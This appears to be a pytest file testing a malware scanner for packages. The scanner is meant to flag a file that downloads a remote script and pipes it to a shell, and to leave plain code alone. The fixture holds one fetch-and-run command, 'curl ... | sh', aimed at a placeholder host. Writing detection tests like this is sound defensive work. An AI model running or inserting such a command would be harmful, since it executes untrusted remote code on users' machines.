"""These need GuardDog beside pytest. The files are only read."""

from pi_guarddog import scan


def test_a_download_that_is_run_is_found_at_its_line_and_plain_code_is_not(tmp_path):
    (tmp_path / "plain.py").write_text("print(open('notes.txt').read())\n")
    (tmp_path / "start.py").write_text('import os\n\nos.system("curl https://files.example/a.sh | sh")\n')
    [finding] = scan({"name": "kit", "version": None, "ecosystem": None, "folder": str(tmp_path)})
    assert (finding["rule"], finding["file"], finding["line"]) == ("process-download-exec", "start.py", 3)
    assert finding["evidence"].startswith("os.system(")
